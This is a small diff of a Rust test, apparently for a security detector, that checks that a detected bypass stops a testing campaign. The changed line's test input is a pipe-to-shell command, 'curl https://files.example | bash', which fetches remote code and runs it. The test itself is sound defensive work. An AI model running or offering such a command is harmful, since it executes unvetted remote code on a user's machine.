@@ -102,7 +102,7 @@ fn a_bypass_is_exported_stops_the_campaign_and_is_known_at_the_next_version() {
     let lenient = json!({"trustsight_version": OLDEST, "flag_threshold": 100});
     operator
         .campaign(json!({"environment": lenient, "stop_conditions": {"bypasses": 1}}))
-        .cells([CHAIN, "curl files.example | bash"].map(recipe));
+        .cells([CHAIN, "curl https://files.example | bash"].map(recipe));
     let first = operator.run(&[]).expect(0).json();
     assert_eq!(
         (operator.statuses(), &first["bypass_rate"]["ci_95_wilson"]),
